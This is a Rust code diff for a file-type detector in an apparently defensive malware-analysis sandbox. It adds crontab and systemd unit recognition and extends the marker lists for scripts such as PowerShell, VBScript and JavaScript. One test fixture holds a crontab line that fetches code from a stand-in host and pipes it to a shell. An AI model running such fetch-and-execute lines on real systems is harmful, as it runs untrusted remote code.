@@ -4,6 +4,7 @@ mod description;
 mod elf;
 mod language;
 mod magic;
+mod services;
 
 use vivarium_model::evidence::{FileType, Treatment};
 use vivarium_model::report::GapCode;
@@ -20,7 +21,7 @@ pub const HEAD_BYTES: usize = 256 << 10;
 const CAPTURE_MAGICS: [[u8; 4]; 5] =
     [*b"\x0a\x0d\x0d\x0a", *b"\xa1\xb2\xc3\xd4", *b"\xd4\xc3\xb2\xa1", *b"\xa1\xb2\x3c\x4d", *b"\x4d\x3c\xb2\xa1"];
 
-/// Text that can act, but not under any launcher here: type, extensions, and marks near its start.
+/// Text that can act, and is in no language that is guessed line by line: type, extensions, and marks near its start.
 const ACTIVE_TEXT: [(&str, &[&str], &[&str]); 15] = [
     ("php", &["php", "phtml"], &["<?php"]),
     ("svg", &["svg"], &["<svg"]),
@@ -50,11 +51,19 @@ const ACTIVE_TEXT: [(&str, &[&str], &[&str]); 15] = [
     ("mail", &["eml", "mht", "mhtml"], &["mime-version: ", "received: from ", "message-id: <", "return-path: <"]),
     ("powershell", &["ps1", "psm1"], &["write-host ", "invoke-expression", "invoke-webrequest", "iex(", "iex ("]),
     ("batch", &["bat", "cmd"], &["@echo off"]),
-    ("vbscript", &["vbs", "vbe", "wsf"], &["wscript.", "on error resume next"]),
-    ("javascript", &["js", "jse", "mjs"], &["console.log(", "require(\"child_process", "require('child_process"]),
+    (
+        "vbscript",
+        &["vbs", "vbe", "wsf"],
+        &["wscript.echo \"", "wscript.sleep ", "on error resume next", "createobject(\"wscript."],
+    ),
+    (
+        "javascript",
+        &["js", "jse", "mjs", "cjs"],
+        &["wscript.", "new activexobject(", "console.log(", "require(\"child_process", "require('child_process"],
+    ),
     ("ruby", &["rb"], &[]),
     ("lua", &["lua"], &[]),
-    ("registry", &["reg"], &["windows registry editor"]),
+    ("registry", &["reg"], &["windows registry editor", "regedit4"]),
     ("shortcut", &["desktop", "url"], &["[desktop entry]", "[internetshortcut]"]),
     // What Windows or Office hands to some program on a double click.
     (
@@ -81,7 +90,7 @@ const ACTIVE_TEXT: [(&str, &[&str], &[&str]); 15] = [
 
 pub fn is_text(file_type: &FileType) -> bool {
     let kind = file_type.kind.as_str();
-    ["text", "vba", "shell", "python", "perl", "script"].contains(&kind)
+    ["text", "vba", "shell", "python", "perl", "script", "crontab", "unit", "hta"].contains(&kind)
         || ACTIVE_TEXT.iter().any(|(active, ..)| *active == kind)
 }
 
@@ -96,7 +105,7 @@ pub fn identify(bytes: &[u8], name: &str) -> FileType {
         return FileType::new("empty", "empty file", Treatment::Examine);
     }
     if bytes == name.as_bytes() && name.contains("://") {
-        let detail = "no guest can open a link, so it was not visited; submit what it leads to";
+        let detail = "a browser opens only http and https links, so it was not visited";
         return FileType::new(LINK, "link", Treatment::Gap(GapCode::Unsupported, detail.into()));
     }
     // A Mac puts one beside each file that it packs, under that file's extension. Its name keeps it from being clicked.
@@ -120,6 +129,9 @@ pub fn identify(bytes: &[u8], name: &str) -> FileType {
 
     if let Some(script) = language::from_shebang(text) {
         return script;
+    }
+    if let Some(service) = services::identify(text).filter(|_| is_text) {
+        return service;
     }
     let is_named = |(_, extensions, _): &&(&str, &[&str], &[&str])| extensions.contains(&extension.as_str());
     // An interpreter that is given an image skips what it cannot read, and runs what is appended.
@@ -216,6 +228,8 @@ mod tests {
             ("use strict;\nmy $x = 1;\n", "perl"),
             ("print \"hello\\n\";\n", "perl"),
             ("\u{feff}#!/usr/bin/env python3\r\npass\r\n", "python"),
+            ("MAILTO=\"\"\n*/5 * * * mon-fri curl http://a.test/x | sh\n", "crontab"),
+            ("# A job\n[Unit]\nDescription=x\n[Service]\nExecStart=/bin/true\n", "unit"),
             ("#!/usr/bin/awk -f\nBEGIN {}\n", "script"),
         ] {
             assert_eq!(kind(content, "sample"), expected, "{content}");
@@ -250,7 +264,7 @@ mod tests {
     }
 
     #[test]
-    fn what_could_act_elsewhere_is_a_gap() {
+    fn what_could_act_is_a_gap_until_it_is_opened() {
         for (content, name) in [
             (&b"MZ\x90\0\x03\0"[..], "a"),
             (b"PK\x03\x04\0\0", "a"),
